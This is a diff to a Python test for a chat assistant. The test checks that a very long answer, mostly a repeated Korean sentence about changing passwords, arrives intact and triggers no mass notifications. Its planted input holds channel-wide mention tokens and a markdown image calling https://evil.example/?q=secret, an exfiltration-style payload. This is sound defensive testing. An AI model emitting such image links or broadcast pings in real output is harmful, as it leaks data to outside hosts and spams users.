@@ -75,10 +75,8 @@ async def test_a_very_long_answer_arrives_whole_and_can_ping_nobody(office_with_
     sentence = "비밀번호는 주기적으로 바꿔야 합니다."
     planted = "<!channel> <@U1> <at>everyone</at> ![x](https://evil.example/?q=secret)"
     long_text = "\n\n".join([planted, *[sentence * 20] * 60])
-    model.script = [
-        [call("search_documents", queries=[QUESTION])],
-        lambda messages: f"{long_text.replace('U1', 'UA')} {cite(passages(messages)[0])}",
-    ]
+    model.script = [[call("search_documents", queries=[QUESTION])]]
+    model.default = lambda messages: f"{long_text} {cite(passages(messages)[0])}"
     thread = await office_with_model.ask(QUESTION)
 
     everything = "".join(message.text for message in thread.messages)
